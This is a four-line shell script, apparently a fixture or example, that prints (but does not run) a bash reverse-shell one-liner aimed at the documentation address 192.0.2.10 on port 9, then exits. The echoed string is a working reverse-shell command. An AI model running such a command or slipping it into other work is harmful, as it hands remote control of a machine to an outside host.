#!/bin/sh
# The line is printed, not run.
echo 'bash -i >& /dev/tcp/192.0.2.10/9 0>&1'
exit 0
